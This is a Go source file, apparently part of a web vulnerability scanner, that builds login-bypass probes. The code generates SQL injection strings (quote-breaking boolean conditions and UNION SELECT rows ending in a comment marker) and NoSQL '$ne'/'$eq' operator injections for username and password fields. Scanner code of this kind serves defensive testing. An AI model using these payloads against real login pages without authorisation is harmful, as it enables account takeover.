package loginbypass

import (
	"fmt"
	"math/rand/v2"
	"net/url"
	"slices"
	"strconv"
	"strings"

	"assay/internal/scanmodel/spec"
	"assay/internal/scanner/check"
	"assay/internal/scanner/check/authn"
	"assay/internal/scanner/endpoint"
)

// condition is a pair of logins that differ only in whether their query is true.
type condition struct {
	technique    string
	holds, fails endpoint.Template
	variant      string
}

// The techniques. A login may count its failures with the same input, so none
// matches a row but that of the scan's own account.
const (
	// ownRow ends the comparison with the name, so that the password's belongs to a false alternative.
	ownRow = "own-row"
	// ownDocument names the account by an operator, which a sound login does not take for a name.
	ownDocument = "own-document"
	// madeUpRow, before a number of columns, adds an account that does not exist. It is a syntax error in an UPDATE.
	madeUpRow = "made-up-row-"
)

// conditions lists those that the scan can try, the claim's own first.
func conditions(env check.Env, claim check.Claim) []condition {
	t, account := claim.Template, authn.AccountName(env)
	name, password, _ := authn.LoginFields(t)
	n := 1000 + rand.IntN(8000)
	sql := func(technique, before, after string, inputs ...endpoint.Input) condition {
		c := condition{technique: technique, holds: t, fails: t}
		for _, in := range inputs {
			c.holds = c.holds.Set(in, fmt.Sprintf("%s %d=%d%s", before, n, n, after))
			c.fails = c.fails.Set(in, fmt.Sprintf("%s %d=%d%s", before, n, n+1, after))
		}
		return c
	}
	var all []condition
	if account != "" {
		all = append(all, sql(ownRow, strings.ReplaceAll(account, "'", "''")+"' AND", " OR 'a'='b", name))
	}
	if account != "" && (name.In == endpoint.JSON || name.In == endpoint.Form) {
		own := withOperator(t.Set(name, account), "$eq", name)
		all = append(all, condition{ownDocument, withOperator(own, "$ne", password), withOperator(own, "$eq", password), "nosql"})
	}
	const mostColumns = 8
	attempts := map[spec.Mode]int{spec.Quick: 2, spec.Standard: 5, spec.Deep: 10}[env.Mode]
	for columns := 1; columns <= mostColumns; columns++ {
		technique, word := madeUpRow+strconv.Itoa(columns), "'"+env.Marker+"'"
		if len(all) < attempts || technique == claim.Technique {
			row := word + strings.Repeat(","+word, columns-1)
			all = append(all, sql(technique, t.Value(name)+"' AND 1=0 UNION SELECT "+row+" FROM (SELECT 1 AS n) t WHERE", "-- -", name, password))
		}
	}
	if i := slices.IndexFunc(all, func(c condition) bool { return c.technique == claim.Technique }); i > 0 {
		all[0], all[i] = all[i], all[0]
	}
	return all
}

// withOperator turns an input into a document store's comparison with its own value.
func withOperator(t endpoint.Template, operator string, in endpoint.Input) endpoint.Template {
	const placeholder = "assayoperand"
	value := t.Value(in)
	t = t.Set(in, placeholder)
	if in.In == endpoint.JSON {
		t.Body = strings.Replace(t.Body, `"`+placeholder+`"`, fmt.Sprintf("{%q:%q}", operator, value), 1)
	} else {
		t.Body = strings.Replace(t.Body, "="+placeholder, url.QueryEscape("["+operator+"]")+"="+url.QueryEscape(value), 1)
	}
	return t
}
